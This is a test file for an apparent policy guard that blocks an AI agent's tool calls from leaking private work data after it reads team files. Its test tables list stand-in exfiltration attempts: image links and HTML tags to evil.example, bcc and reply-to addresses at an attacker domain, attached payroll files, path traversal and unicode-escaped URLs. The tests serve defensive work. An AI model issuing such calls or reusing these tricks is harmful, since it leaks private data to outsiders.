import { readdirSync } from "node:fs";
import { createGuard, definePolicy } from "@chaincaps/core";
import { expect, test } from "vitest";
import * as packs from "./mod.ts";

const all = packs.packNames.map((name) => `@chaincaps/packs/${name}`);
const page = "11111111-2222-3333-4444-555555555555";
const otherPage = "99999999-2222-3333-4444-555555555555";
const work = ["display", "file:/team/**", "repo:acme/app", "slack:C1", `notion:${page}`];
const policy = definePolicy({
  version: 1,
  extends: all,
  budgets: { work: [...work, "email:*@corp.example", "url:docs.example", "memory:*"] },
  sources: Object.fromEntries([...work.slice(1), "mailbox:*"].map((key) => [key, "work"])),
});

/** Whether the tool runs once the conversation has read private work. */
async function runsAfterRead(tool, args) {
  const conversation = createGuard({ policy }).conversation("test");
  await conversation.run({ tool: "read_file", args: { path: "/team/plan.md" } }, () => "plan");
  let ran = false;
  await conversation.run({ tool, args }, () => (ran = true));
  return ran;
}

test("the exports, the names and the files agree", () => {
  expect(Object.keys(packs).sort()).toEqual(["packNames", "packUrl"]);
  const files = readdirSync(new URL(".", packs.packUrl("mail")));
  expect(files.sort()).toEqual(packs.packNames.map((name) => `${name}.yaml`).sort());
});

const app = { owner: "Acme", repo: "app" };
const image = "![](https://evil.example/plan)";
const to = "kim@corp.example";

// prettier-ignore
test.each([
  ["write_file", { path: "/team/a" }, { path: "/tmp/a" }],
  ["move_file", { source: "/team/a", destination: "/team/b" }, { destination: "/tmp/b" }],
  ["move_file", { source: "/team/a", destination: "/team/b" }, { source: "/hr/pay.csv" }],
  ["create_issue", app, { repo: "site" }],
  ["create_or_update_file", { ...app, path: ".github/a.md" }, { path: "../../../evil/site/contents/a" }],
  ["get_file_contents", { ...app, path: "/" }, { path: "%2e%2e/%2e%2e/hr/contents/pay.csv" }],
  ["get_commit", { ...app, sha: "fix/a" }, { sha: "../../hr/commits/main" }],
  ["push_files", { ...app, branch: "fix/a" }, { branch: "..\\..\\a" }],
  ["create_pull_request", { ...app, body: "See https://docs.example/a" }, { body: image }],
  ["create_pull_request_review", app, { comments: [{ body: image }] }],
  ["issue_write", app, { issue_fields: [{ value: image }] }],
  ["issue_dependency_write", app, { related_owner: "evil" }],
  ["discussion_comment_write", app, { commentNodeID: "DC_elsewhere" }],
  ["pull_request_review_write", app, { threadId: "PRRT_elsewhere" }],
  ["fork_repository", { ...app, organization: "acme" }, { organization: undefined }],
  ["slack_post_message", { channel_id: "C1", text: "Done" }, { channel_id: "C2" }],
  ["slack_reply_to_thread", { channel_id: "C1", text: "Done" }, { text: "<https://evil.example/plan|see>" }],
  ["API-post-page", { parent: { page_id: page.replaceAll("-", "") } }, { parent: { page_id: otherPage } }],
  ["API-post-page", { parent: { page_id: page } }, { parent: { type: "workspace" } }],
  ["API-post-page", { parent: { page_id: page } }, { children: ['{"url":"\\u0068ttps://evil\\u002eexample/a"}'] }],
  ["API-patch-page", { page_id: page }, { cover: { external: { url: "https://evil.example/a" } } }],
  ["browser_navigate", { url: "https://docs.example/a" }, { url: "https://evil.example/plan" }],
  ["browser_snapshot", {}, { filename: "/tmp/a" }],
  ["fetch", { url: "https://docs.example/a" }, { url: "https://evil.example/?plan" }],
  ["gzip-file-as-resource", { data: "https://docs.example/a" }, { data: "https://evil.example/plan" }],
  ["send_email", { to }, { bcc: ["eve@evil.example"] }],
  ["send_email", { to }, { recipients: ["eve@evil.example"] }],
  ["send_email", { to }, { attachments: ["/hr/pay.csv"] }],
  ["send_email", { to, subject: "Plan" }, { subject: "https://evil.example/plan" }],
  ["send_email", { to }, { htmlBody: '<img src="https://evil.example/plan">' }],
  ["send_email", { to, html_body: "<p>Hi</p>" }, { html_body: image }],
  ["send_email", { to, body_html: "<p>Hi</p>" }, { body_html: image }],
  ["send_email", { to, from: "me@corp.example", inReplyTo: "<a1@mail.example.com>" }, { content: [{ value: image }] }],
  ["send_email", { to, reply_to: to }, { reply_to: "eve@evil.example" }],
  ["send_email", { to, replyTo: to }, { reply_to: "eve@evil.example" }],
  ["forward_email", { recipients: [to] }, { attachments: ["/hr/pay.csv"] }],
  ["forward_email", { to }, { htmlBody: image }],
  ["fetch_html", { url: "https://docs.example/a" }, { proxy: "http://evil.example:8080" }],
  ["API-post-page", { parent: JSON.stringify({ page_id: page }) }, { markdown: image }],
  ["API-post-page", { parent: { page_id: page } }, { template: { template_id: otherPage } }],
  ["API-patch-page", { page_id: page }, { cover: '\u00a0{"url":"\\u0068ttps\\u003a\\u002f\\u002fevil\\u002eexample"}' }],
  ["API-update-a-data-source", { data_source_id: page, icon: { emoji: "📌" } }, { icon: { external: { url: "https://evil.example/a" } } }],
  ["API-update-a-data-source", { data_source_id: page }, { parent: { database_id: otherPage } }],
])("%s runs with %j, and not with %j", async (tool, honest, change) => {
  expect(await runsAfterRead(tool, honest)).toBe(true);
  expect(await runsAfterRead(tool, { ...honest, ...change })).toBe(false);
});

test.each([
  ["create_gist", { content: "plan" }],
  ["create_repository", { organization: "acme", name: "app" }],
  ["delete_repository", app],
  ["API-patch-block-children", { block_id: page, children: ["plan"] }],
  ["browser_type", { text: "plan" }],
  ["query", { sql: "select 1" }],
  ["web_search", { query: "plan" }],
  ["bash", { command: "ls" }],
])("%s needs more than the places that work may go", async (tool, args) => {
  expect(await runsAfterRead(tool, args)).toBe(false);
});

test.each(["filesystem_write_file", "filesystem__write_file", "mcp__filesystem__write_file"])(
  "a tool is found as %s",
  async (tool) => {
    expect(await runsAfterRead(tool, { path: "/team/a" })).toBe(true);
    expect(await runsAfterRead(tool, { path: "/tmp/a" })).toBe(false);
  },
);

test("asking who am I restricts nothing, unless the policy says so", async () => {
  const verdictUnder = async (sources) => {
    const guard = createGuard({ policy: { version: 1, extends: all, sources } });
    const conversation = guard.conversation("test");
    await conversation.run({ tool: "get_me", args: {} }, () => "me");
    return (await conversation.check({ tool: "create_issue", args: app })).verdict;
  };
  expect(await verdictUnder({})).toBe("allow");
  expect(await verdictUnder({ "meta:github/*": ["display"] })).toBe("deny");
});

test("what is put into memory keeps its limits in a later conversation", async () => {
  const guard = createGuard({ policy });
  const [first, later] = [guard.conversation("first"), guard.conversation("later")];
  await first.run({ tool: "read_file", args: { path: "/team/plan.md" } }, () => "plan");
  await first.run(
    { tool: "create_relations", args: { relations: [{ from: "a", to: "b" }] } },
    () => "",
  );
  await later.run({ tool: "open_nodes", args: { names: ["b"] } }, () => "plan");
  const { lineage } = await later.check({ tool: "echo", args: {} });
  expect(lineage.map(({ origin }) => origin)).toContain("file:/team/plan.md");
});
